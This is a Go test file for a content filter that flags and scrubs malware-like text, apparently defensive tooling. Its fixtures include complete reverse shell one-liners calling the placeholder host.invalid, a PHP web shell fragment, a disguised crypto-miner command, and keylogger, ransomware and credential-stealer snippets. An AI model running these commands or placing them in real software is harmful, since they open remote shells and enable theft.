package guard

import (
	"strings"
	"testing"
)

// The samples are fragments that show the signs and do nothing. They are only ever judged as text.
const backConnection = "bash -i >& /dev/tcp/host.invalid/1 0>&1"

func TestMalwareIsRefused(t *testing.T) {
	for text, what := range map[string]string{
		"#!/bin/sh\n" + backConnection:                             "reverse shell",
		"* * * * * nc host.invalid 1 -e /bin/sh":                   "reverse shell",
		"mkfifo f; cat f | sh -i 2>&1 | nc host.invalid 1":         "reverse shell",
		"s.connect((h, p))\nos.dup2(s.fileno(), 0)\npty.spawn(sh)": "reverse shell",
		"import pynput\ndef on_press(k): log += k\nrequests.post":  "keylogger",
		"import pynput\non_press\nopen('keylog.txt', 'a')":         "keylogger",
		"f.encrypt(x)\n'Your files have been encrypted. Bitcoin'":  "ransomware",
		"'Login Data'\nCryptUnprotectData\nrequests.post":          "credential stealer",
		"<?php system($_GET[":                                      "web shell",
		"exec -a kworker m -o stratum+tcp://host.invalid":          "hidden miner",
	} {
		if err := CheckContent([]byte(text)); err == nil || !strings.Contains(err.Error(), what) {
			t.Errorf("%q: %v", text, err)
		}
	}
}

func TestOrdinaryContentPasses(t *testing.T) {
	for _, text := range []string{
		"", "\x00\xff", "0 3 * * * /usr/local/bin/backup", "timeout 1 bash -c '</dev/tcp/db/5432'", "nc -z db 5432", "rsync -e /bin/sh a b",
		"grep -r '" + backConnection + "' /etc/cron.d", `$a = "` + backConnection + `"`, "pgrep -f stratum+tcp:// || echo clean",
		"import pynput\ndef on_press(key): player.jump()", "f.encrypt(backup)", "<?php echo htmlspecialchars($_GET['q']);",
		"Ransomware leaves a note: your files have been encrypted, pay in Bitcoin.", "A keylogger may use pynput and on_press to read keystrokes.",
	} {
		if err := CheckContent([]byte(text)); err != nil {
			t.Errorf("%q: %v", text, err)
		}
		if got, flagged := Scrub(text); flagged || got != text {
			t.Errorf("Scrub(%q) = %q", text, got)
		}
	}
}

func TestScrubRemovesOnlyWhatIsFlagged(t *testing.T) {
	gone := removed("a reverse shell")
	for text, want := range map[string]string{
		"Run:\n```sh\n" + backConnection + "\n```\nthen\n```sh\nls\n```": "Run:\n```\n" + gone + "\n```\nthen\n```sh\nls\n```",
		"one\nuse `" + backConnection + "`\nthree":                       "one\n" + gone + "\nthree",
		"cut off:\n```\n" + backConnection:                               "cut off:\n```\n" + gone + "\n",
		"s.connect((h, p))\nos.dup2(s.fileno(), 0)\npty.spawn(sh)":       gone,
	} {
		got, flagged := Scrub(text)
		if _, again := Scrub(got); got != want || !flagged || again {
			t.Errorf("Scrub(%q) = %q, %v", text, got, flagged)
		}
	}
}
